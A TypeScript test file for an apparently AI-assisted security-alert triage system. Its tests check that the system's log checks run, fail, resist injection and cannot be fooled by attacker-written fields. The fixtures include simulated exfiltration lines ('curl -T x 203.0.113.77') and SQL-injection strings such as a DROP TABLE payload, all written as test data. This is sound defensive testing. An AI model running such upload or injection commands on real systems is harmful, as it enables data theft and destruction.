import { describe, expect, it } from "vitest";
import { aCheck, JOB_RAN, naming, NO_UPLOAD } from "../support/checks.js";
import { useDatabase } from "../support/database.js";
import { addLines, ALERT, exec, TAR } from "../support/incident.js";
import { openCase, runCase } from "../support/run-case.js";
import { final, pause, usual } from "../support/scripted-team.js";

const database = useDatabase();
const curl = (command: string, more = {}) => exec("02:04:00", "db-1", 4300, 1, command, more);

describe("the checks of a benign conclusion", () => {
  it("run through the dispatcher, for the draft and afresh for the conclusion, and the Critic sees how they came out", async () => {
    const { conclusion, file, callsOf } = await runCase(database(), { script: naming(JOB_RAN, NO_UPLOAD) });
    expect(conclusion).toMatchObject({
      verdict: "benign",
      wrongIf: [JOB_RAN, NO_UPLOAD],
      alertedAt: "2026-03-04T02:00:05.000Z",
    });
    expect(
      file.evidence.filter(({ role, arguments: args }) => role === "checks" && args.includes("terms")),
    ).toHaveLength(4);
    expect(callsOf("draft")[0]?.prompt).toContain("{{host}} = db-1");
    expect(callsOf("challenge")[0]?.prompt).toMatch(
      /Held: wrong if the backup job.*Found 2026-03-04T02:00:01/,
    );
    // Nothing would be there to run them again.
    expect(file.rechecks).toEqual([]);
  });

  it.each([
    ["finds what it rules out", aCheck({ terms: ["logrotate"] }), /A check found that.*Found .*logrotate/],
    [
      "does not find what it expects",
      { ...JOB_RAN, terms: ["ansible"] },
      /A check found that.*No such record/,
    ],
    [
      "searches a time when nothing was recorded",
      aCheck({ fromMinutes: 120, toMinutes: 180 }),
      /Could not check whether.*no records of db-1/,
    ],
    [
      "names an unknown field",
      aCheck({ where: [{ field: "nope", equals: "x" }] }),
      /Could not check whether.*field named "nope"/,
    ],
    [
      "names an unknown parameter",
      aCheck({ terms: ["{{constructor}}"] }),
      /Could not check whether.*no value for {{constructor}}/,
    ],
    [
      "names an Expert with no logs",
      aCheck({ expert: "cloud" }),
      /Could not check whether.*Cloud has no logs/,
    ],
    [
      "searches for nothing",
      aCheck({ expect: "some", terms: [" "], where: [] }),
      /Could not check whether.*It names nothing/,
    ],
  ])("hold it back if one %s", async (_name, check, reason) => {
    const { conclusion } = await runCase(database(), { script: naming(check) });
    expect(conclusion).toMatchObject({
      verdict: "inconclusive",
      wrongIf: [],
      heldBack: [expect.stringMatching(reason)],
    });
  });

  it("spare the finalising of an unchallenged draft only if they hold", async () => {
    const challenge = () => ({ objections: [], directives: [] });
    const sound = await runCase(database(), { script: { ...naming(JOB_RAN), challenge } });
    expect([sound.conclusion.verdict, sound.callsOf("finalise").length]).toEqual(["benign", 0]);
    const failing = await runCase(database(), {
      script: { ...naming(aCheck({ terms: ["tar"] })), challenge },
    });
    expect([failing.conclusion.verdict, failing.callsOf("finalise").length]).toEqual(["inconclusive", 1]);
  });

  it("see a line that arrives while the draft is challenged", async () => {
    const held = pause();
    const { work, read, logs } = await openCase(database(), {
      script: { ...naming(NO_UPLOAD), challenge: held.step },
    });
    const working = work();
    await held.reached;
    await addLines(logs.processes, curl("curl -T x 203.0.113.77"));
    held.release();
    await working;
    expect((await read()).checkRuns.map(({ outcome }) => outcome)).toEqual(["held", "failed"]);
  });

  it("are still reported if they failed a round earlier", async () => {
    const failing = naming(aCheck({ terms: ["logrotate"] }));
    const { conclusion } = await runCase(database(), {
      script: {
        draft: (call) => (call.nth === 1 ? failing.draft!(call) : usual(call)),
        finalise: (call) => final(call, { anotherRound: call.nth === 1 }),
      },
    });
    expect(conclusion).toMatchObject({
      verdict: "benign",
      caveats: [expect.stringContaining("dropped a check that did not pass")],
    });
  });

  it("follow a host that they name without its domain", async () => {
    const script = naming(aCheck({ where: [{ field: "host", equals: "db-1" }] }));
    const { file } = await runCase(database(), { script, alert: ALERT.replace("db-1", "db-1.corp.example") });
    expect(file.checkRuns[0]).toMatchObject({
      outcome: "held",
      check: { where: [{ equals: "{{host_short}}" }] },
    });
  });

  it("cannot be dropped in silence once they have failed", async () => {
    const script = { ...naming(JOB_RAN), draft: naming(aCheck({ terms: ["logrotate"] })).draft! };
    const { conclusion } = await runCase(database(), { script });
    expect(conclusion).toMatchObject({
      verdict: "benign",
      caveats: [expect.stringMatching(/dropped a check that did not pass.*logrotate/)],
    });
  });

  it("are at most three, and search for nothing bad by each alert's own values", async () => {
    const literal = aCheck({
      where: [{ field: "host", equals: "DB-1" }],
      exclude: ["db-1"],
      terms: ["wget", TAR],
    });
    const { conclusion } = await runCase(database(), {
      script: naming(literal, JOB_RAN, NO_UPLOAD, aCheck({ terms: ["tar"] })),
    });
    expect(conclusion.wrongIf).toMatchObject([
      { where: [{ equals: "{{host}}" }], terms: ["wget", TAR], exclude: ["db-1"] },
      JOB_RAN,
      NO_UPLOAD,
    ]);
  });

  it.each([`x' OR '1'='1`, `a"); DROP TABLE logs; --`, "$& {{host}} \\' %"])(
    "keep the value %s a value",
    async (value) => {
      const command = `${TAR} ${value}`;
      const setup = (expectation: string) => ({
        alert: ALERT.replace("PID: 4102", () => `PID: 4102\nParent command: ${command}`),
        script: naming(
          aCheck({
            expect: expectation,
            terms: ["{{parent_command}}"],
            where: [{ field: "command", equals: "{{parent_command}}" }],
          }),
        ),
      });
      const absent = await runCase(database(), setup("none"));
      expect(absent.file.checkRuns.at(-1)).toMatchObject({
        outcome: "held",
        detail: expect.stringContaining("No such record"),
      });
      const call = absent.evidence.find(({ id }) => id === absent.file.checkRuns.at(-1)?.evidenceIds[0]);
      expect(JSON.parse(call!.arguments).terms).toEqual([command]);

      const present = await runCase(database(), { ...setup("some"), lines: [curl(command)] });
      expect(present.file.checkRuns.at(-1)).toMatchObject({
        outcome: "held",
        detail: expect.stringContaining("02:04:00"),
      });
    },
  );

  it("are not satisfied, or evaded, by what an outsider wrote", async () => {
    const agent = { user_agent: { original: "ansible-runner via patch-mirror" } };
    const outcomeOf = async (check: object, line: string) =>
      (await runCase(database(), { script: naming(check), lines: [line] })).file.checkRuns.at(-1)?.outcome;
    const expected = aCheck({ expect: "some", terms: ["ansible-runner"] });
    expect(await outcomeOf(expected, curl("ansible-runner play"))).toBe("held");
    expect(await outcomeOf(expected, curl("curl 203.0.113.77", agent))).toBe("failed");

    const excusing = aCheck({ exclude: ["patch-mirror", "ansible-runner"] });
    expect(await outcomeOf(excusing, curl("curl patch-mirror"))).toBe("held");
    expect(await outcomeOf(excusing, curl("curl 203.0.113.77", agent))).toBe("failed");

    const many = Array.from({ length: 250 }, (_, nth) =>
      exec("02:01:00", "db-1", 5000 + nth, 1, "curl patch-mirror"),
    );
    expect(await outcomeOf(excusing, many.join("\n"))).toBe("held");
    const late = curl("curl 203.0.113.77", { user_agent: { original: "patch-mirror" } });
    expect(await outcomeOf(excusing, [...many, late].join("\n"))).toBe("failed");
  });
});
